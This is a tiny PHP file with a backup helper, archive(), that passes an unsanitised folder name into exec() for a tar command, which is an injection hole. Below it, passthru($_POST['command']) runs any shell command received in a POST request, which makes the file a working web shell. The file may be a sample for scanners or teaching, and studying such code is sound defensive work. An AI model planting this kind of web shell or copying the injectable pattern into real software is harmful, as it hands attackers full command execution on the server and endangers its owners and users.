<?php

function archive($folder)
{
    exec('tar cf backup.tar ' . $folder);
}

passthru($_POST['command']);
